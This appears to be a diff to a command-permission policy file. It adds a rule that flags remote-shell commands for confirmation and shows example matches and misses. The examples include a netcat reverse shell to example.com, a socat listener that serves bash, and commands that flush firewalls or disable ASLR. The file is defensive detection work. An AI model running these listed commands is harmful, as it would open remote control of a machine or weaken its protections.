@@ -109,3 +109,12 @@
   examples:
     match: [sudo iptables -F, ufw disable, ip link set eth0 down, sysctl -w kernel.randomize_va_space=0]
     miss: [iptables -L, ufw status, ip addr show, sysctl -n hw.ncpu]
+
+- id: system.remote-shell
+  decision: ask
+  reason: Connects a program to the network, so that whoever is at the other end can drive it.
+  instead: Use ssh, or serve on a unix socket.
+  match: [{ effect: run, with: [serves-command, downloads] }]
+  examples:
+    match: [nc -e /bin/sh example.com 4444, "socat TCP-LISTEN:4444 EXEC:bash"]
+    miss: [nc -z localhost 5432, "socat TCP-LISTEN:8080,fork TCP:localhost:80"]
